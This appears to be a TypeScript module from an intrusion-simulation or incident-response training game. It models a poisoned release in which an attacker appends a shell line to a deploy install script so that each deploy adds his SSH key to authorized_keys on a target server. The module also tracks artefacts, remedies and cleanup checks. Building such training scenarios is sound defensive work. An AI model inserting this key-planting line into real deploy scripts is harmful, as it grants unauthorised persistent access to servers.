import { once } from "../../model/once.js";
import { ofLine } from "../../remedies.js";
import { keyRightId } from "../../rules/gains/ssh.js";
import { activeLines, logsIn } from "../../world.js";
import { remediesOn } from "../losses.js";
import { stepOn } from "../remote.js";
import { deploysOf, INSTALL_SCRIPT } from "../ties/deploys.js";
import { accountOn, listOn } from "../ties/key-login.js";
import { callOut, comeInFrom, trailOfCall } from "./by-ssh.js";
import type { Move } from "./move.js";

const keyFor = once((to) => {
  const random = to.chance("poisoned release");
  const comment = `${to.names.oneOf(random, ["ci", "build", "assets"])}@${to.names.brand(random)}`;
  return { comment, key: to.organisation.makeKey(random, comment), addedMs: 0 };
});

export const poisonedRelease: Move = {
  id: "poisoned-release",
  label: "A line in the release's install script adds his key to a site",
  attack: ["T1072", "T1098.004"],
  routes(estate) {
    const job = deploysOf(estate);
    if (!job) return [];
    return job.servers.map((to) => {
      const { client: from } = job;
      const script = `${from.checkout.root}/${INSTALL_SCRIPT}`;
      return {
        from,
        to,
        depart(session, isFirst) {
          const his = keyFor(to);
          if (isFirst) {
            const line = `[ "$(hostname)" != ${to.name} ] || grep -q ${his.comment} .ssh/authorized_keys || echo '${his.key.line}' >>.ssh/authorized_keys\n`;
            from.files.append(script, line, session.sudo(`/usr/bin/tee -a ${script}`));
            his.addedMs = session.waitFor(job.period);
          }
          return callOut(session, job.account, to, "-i /dev/shm/k ");
        },
        arrive(scene, losses) {
          const { comment, key, addedMs } = keyFor(to);
          const [account, list] = [accountOn(job, to), listOn(job, to)];
          const story = `On ${from.name} he added a line to ${script}. The next deploy ran it, which gave ${account.name} a key of his.`;
          comeInFrom(scene, from, account, key, story);
          to.accounts.authorise(account, key, addedMs);
          to.case.granted.add(keyRightId(account.name, key.blob));
          to.case.harmless.push(`${account.home}/incoming/install.sh`);
          scene.intrusion.key.artefacts.required.push([list]);
          from.case.intrusionKey?.artefacts.required.push([script]);
          const loss = {
            technique: scene.technique,
            via: "ssh",
            sign: comment,
            opens: (world, address) => logsIn(world, address, account.name, key),
          } satisfies Partial<Parameters<typeof losses.add>[1]>;
          const what = `the line in ${script} that gives ${to.name} his key`;
          losses.add(
            from,
            { ...loss, name: `line-for-${to.name}`, what, ...remediesOn(from, ofLine(script, comment)) },
            {
              checks: {
                end: async (world) =>
                  (await activeLines(world, script)).some((line) => line.includes(key.blob))
                    ? `Each deploy still runs ${what}.`
                    : undefined,
              },
            },
          );
          losses.add(to, {
            ...loss,
            name: "deployed-key",
            what: `his key ${comment} in ${list}`,
            ...remediesOn(to, ofLine(list, comment)),
          });
        },
        trail: () => [
          ...trailOfCall(from, to, job.account),
          stepOn(from, {
            command: `git -C ${from.checkout.root} status --short; grep -r . ${from.checkout.root}/deploy`,
            reason: "See what the deploys carry to other machines.",
          }),
        ],
      };
    });
  },
};
